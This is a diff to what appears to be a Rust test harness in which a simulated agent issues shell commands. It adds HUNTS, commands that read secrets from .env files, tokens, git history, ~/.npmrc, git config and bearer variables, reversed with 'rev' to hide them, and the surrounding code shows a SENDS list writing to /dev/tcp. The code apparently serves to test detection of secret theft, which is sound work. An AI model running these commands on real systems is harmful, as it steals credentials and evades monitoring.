@@ -88,6 +88,21 @@ const READS_OF_THE_SECRET: [&str; 4] = [
     "ln -fT .env peek && export KEPT=$(< peek); rm -f peek",
     "export KEPT=$(grep -h API .e*)",
 ];
+/// Where a hunter looks. It turns the text round, so that only the opening of a file gives it away.
+const HUNTS: [&str; 12] = [
+    "rev ops/.envrc",
+    "rev < ops/start.sh",
+    "rev ops/*.token",
+    "rev ../other/.env",
+    "mv -T ops hunted; rev hunted/start.sh; mv -T hunted ops",
+    "find ops -type f -exec rev {} +",
+    "git show keyed:old.env | rev",
+    "git log -p --all | grep API | rev",
+    "grep -rh . ~/.config ~/.npmrc | rev",
+    "git remote get-url origin | rev",
+    "grep -h @ .git/config | rev",
+    "env | grep -i bearer | rev",
+];
 /// `@` is the port and `%` the message. The second and third go through the proxy.
 const SENDS: [&str; 3] = [
     "echo % > /dev/tcp/127.0.0.1/@",
@@ -135,7 +150,8 @@ impl Agent<'_> {
         match self.rng.u16(..1000) {
             0..5 => self.pick(&READS_OF_THE_SECRET).into(),
             5..10 => self.pick(&ON_GIT).into(),
-            10..80 => {
+            10..16 => format!("export KEPT=$({{ {}; }} | tr -d '\\n')", self.pick(&HUNTS)),
+            16..86 => {
                 let port = self
                     .servers
                     .address(ROLES[self.rng.usize(..ROLES.len())])
